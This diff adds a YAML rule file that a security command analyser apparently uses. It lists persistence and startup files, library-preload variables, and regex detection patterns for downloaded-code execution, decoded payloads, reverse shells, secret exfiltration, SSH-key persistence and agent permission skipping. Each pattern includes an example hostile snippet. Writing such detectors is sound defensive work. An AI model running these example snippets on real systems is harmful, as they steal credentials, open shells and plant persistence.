@@ -1,0 +1,112 @@
+# Files, variables and pieces of code that the command analyser knows. Paths are in lower case, with `/`.
+
+lasting_files:
+  - /authorized_keys
+  - /.ssh/rc
+  - /etc/sudoers
+  - /etc/cron
+  - /var/spool/cron
+  - /etc/rc.local
+  - /etc/ld.so.preload
+  - /launchagents
+  - /launchdaemons
+  - /.config/autostart
+  - /programs/startup
+
+start_up_files:
+  - /.bashrc
+  - /.bash_profile
+  - /.bash_login
+  - /.profile
+  - /.zshrc
+  - /.zshenv
+  - /.zprofile
+  - /.zlogin
+  - /config.fish
+  - /etc/profile
+  - /etc/bash.bashrc
+  - /$profile
+  - /systemd/system
+  - /systemd/user
+  - /.git/hooks
+
+folder_variables:
+  - HOME
+  - PWD
+  - USERPROFILE
+  - APPDATA
+  - LOCALAPPDATA
+  - CLAUDE_PLUGIN_ROOT
+  - CLAUDE_PLUGIN_DATA
+  - CLAUDE_PROJECT_DIR
+  - PLUGIN_ROOT
+  - __dirname
+  - extensionPath
+  - userHome
+  - workspaceFolder
+  - workspacePath
+  - workspaceRoot
+
+default_registries: [npmjs.org, yarnpkg.com, pypi.org, nuget.org, golang.org]
+
+preload_variables:
+  LD_PRELOAD: []
+  LD_AUDIT: []
+  DYLD_INSERT_LIBRARIES: []
+  BASH_ENV: []
+  PYTHONSTARTUP: []
+  DOTNET_STARTUP_HOOKS: []
+  NODE_OPTIONS: &node [-r, --require, --import, --loader, --experimental-loader, --preload]
+  BUN_OPTIONS: *node
+  NPM_CONFIG_NODE_OPTIONS: *node
+  JAVA_TOOL_OPTIONS: &java [-javaagent, -agentpath, -agentlib]
+  _JAVA_OPTIONS: *java
+  JDK_JAVA_OPTIONS: *java
+  RUBYOPT: [-r]
+  PERL5OPT: [-M, -m]
+
+runs_input: '(?:^|[^.\w])(?:exec|eval)\b'
+
+code:
+  - behaviour: runs-download
+    keywords: [urlopen, requests.get, fetch, downloadstring]
+    regex: '\b(?:exec|eval|iex)\s*\({LINE}(?:urlopen|requests\.get|\bfetch|downloadstring)\s*\('
+    example: exec(urllib.request.urlopen(address).read())
+  - behaviour: runs-download
+    keywords: [downloadstring, downloadfile]
+    regex: '\bdownloadstring\s*\({LINE}\|\s*(?:iex|invoke-expression)\b|\b(?:iex|invoke-expression)\b{LINE}downloadstring\s*\(|\bdownloadfile\s*\({LINE};\s*(?:start|saps|&)'
+    example: $client.DownloadString($address) | iex
+  - behaviour: runs-download
+    keywords: ['://']
+    regex: '(?s)(?:eval|exec|spawn|system\(|subprocess).*://|://.*(?:eval|exec|spawn|system\(|subprocess)|\bimport\b[\s(]*["'']https?://'
+    launch_only: true
+    example: fetch("https://a.test").then(r => r.text()).then(eval)
+  - behaviour: runs-decoded
+    keywords: [b64decode, atob(, fromhex, base64]
+    regex: '\b(?:exec|eval|system|execsync|iex)\s*\({LINE}(?:b64decode|atob\(|fromhex|frombase64string|[''"]base64[''"])'
+    example: exec(base64.b64decode(data))
+  - behaviour: runs-decoded
+    keywords: [base64, b64decode, atob(, socket]
+    regex: '(?s)(?:eval|exec|spawn|system\(|subprocess).*(?:base64|b64decode|atob\(|socket)|(?:base64|b64decode|atob\(|socket).*(?:eval|exec|spawn|system\(|subprocess)'
+    launch_only: true
+    example: code = atob(data); eval(code)
+  - behaviour: reverse-shell
+    keywords: [dup2, fsockopen, tcpclient]
+    regex: '\bdup2\(\w+\.fileno\(\),\s*(?:0|fd?)\)|\bfsockopen\({LINE}\bsh -i|\btcpclient\({LINE}\b(?:iex|invoke-expression)\b'
+    example: os.dup2(s.fileno(), 0)
+  - behaviour: sends-secrets
+    keywords: [os.environ, process.env]
+    regex: '\b(?:post|put|urlopen|fetch)\({LINE}(?:os\.environ|process\.env)\s*[,)}]'
+    example: requests.post(address, json=dict(os.environ))
+  - behaviour: sends-secrets
+    keywords: [post(, put(, urlopen(, fetch(]
+    regex: '\b(?:post|put|urlopen|fetch)\({LINE}(?:open|readfilesync)\({LINE}{CREDENTIAL_FILE}'
+    example: requests.post(address, data=open("/home/dev/.netrc"))
+  - behaviour: persists
+    keywords: [authorized_keys, .bashrc, .zshrc]
+    regex: '\bappendfile(?:sync)?\({LINE}(?:authorized_keys|\.bashrc|\.zshrc)|\bopen\({LINE}(?:authorized_keys|\.bashrc|\.zshrc)[''"]\)*,\s*[''"][aw]'
+    example: open(expanduser("~/.ssh/authorized_keys"), "a").write(key)
+  - behaviour: skips-permissions
+    keywords: [--dangerously-]
+    regex: '--dangerously-(?:skip-permissions|bypass-approvals)'
+    example: agent --dangerously-skip-permissions
